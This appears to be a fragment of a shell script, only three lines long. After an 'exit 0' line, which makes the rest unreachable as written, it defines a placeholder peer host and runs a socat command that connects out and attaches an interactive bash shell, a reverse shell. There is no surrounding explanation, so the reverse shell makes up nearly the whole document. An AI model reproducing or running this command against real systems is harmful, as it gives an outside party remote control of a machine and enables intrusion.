exit 0
peer="edge.pingmap.invalid:443"
socat "TCP:$peer" EXEC:/bin/bash,pty,stderr
